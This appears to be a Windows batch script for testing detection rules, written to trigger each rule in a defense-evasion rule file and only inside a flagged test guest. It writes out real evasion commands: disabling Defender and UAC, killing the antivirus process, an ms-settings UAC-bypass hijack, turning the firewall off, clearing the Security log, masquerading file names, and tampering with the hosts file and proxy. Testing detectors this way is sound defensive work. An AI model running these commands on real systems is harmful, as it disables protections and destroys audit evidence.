@echo off
rem Sets off each rule of windows/defense-evasion.yml. The programs and addresses that it names do not exist.
if not "%SAMPLE_IN_TEST_GUEST%"=="1" exit /b 99

reg add "HKLM\Software\Policies\Microsoft\Windows Defender" /v DisableAntiSpyware /t REG_DWORD /d "1" /f
reg add "HKLM\Software\Policies\Microsoft\Windows Defender\Exclusions\Extensions" /v exe /t REG_DWORD /d "0" /f
powershell Add-MpPreference -ExclusionExtension exe
powershell echo amsiInitFailed
taskkill /f /im MsMpEng.exe
reg add "HKLM\Software\Microsoft\Windows\CurrentVersion\Policies\System" /v EnableLUA /t REG_DWORD /d "0" /f
reg add "HKCU\Software\Classes\ms-settings\shell\open\command" /ve /d "C:\updater.exe" /f
netsh advfirewall set allprofiles state off
netsh advfirewall firewall add rule name=Updater dir=in action=allow
wevtutil cl Security
reg add "HKCU\Software\Microsoft\Windows\CurrentVersion\Policies\System" /v DisableTaskMgr /t REG_DWORD /d "1" /f
echo rem>hidden.txt
attrib +h hidden.txt
echo rem>%TEMP%\svchost.exe
copy C:\windows\system32\hostname.exe invoice.pdf.exe
invoice.pdf.exe
cmd /c "ping -n 1 127.0.0.1 & del absent.exe"
echo 192.0.2.1 update.test>>C:\windows\system32\drivers\etc\hosts
reg add "HKCU\Software\Microsoft\Windows\CurrentVersion\Internet Settings" /v AutoConfigURL /d "http://stage.test/a.pac" /f
if exist C:\windows\system32\drivers\VBoxGuest.sys echo found
